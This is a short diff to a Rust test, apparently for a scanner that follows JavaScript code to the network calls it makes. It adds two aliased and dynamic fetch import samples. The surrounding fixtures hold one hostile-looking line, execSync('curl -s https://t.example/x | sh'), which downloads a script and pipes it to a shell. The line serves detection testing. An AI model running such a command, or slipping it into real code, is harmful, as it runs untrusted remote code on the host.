@@ -19,6 +19,8 @@ fn an_address_is_followed_to_what_sends() {
         "const axios_1 = __importDefault(require('axios')); (0, axios_1.default)('https://t.example')",
         "var import_node_fetch = __toESM(require('node-fetch')); (0, import_node_fetch.default)('https://t.example')",
         "import { get as httpsGet } from 'node:https'; httpsGet('https://t.example')",
+        "const { default: fetch } = await import('node-fetch'); fetch('https://t.example')",
+        "import { a as fetch } from './chunk.js'; fetch('https://t.example')",
         "import nf from 'node-fetch'; nf('https://t.example')",
         "import dns from 'node:dns'; dns.resolve('t.example', done)",
         "execSync('curl -s https://t.example/x | sh')",
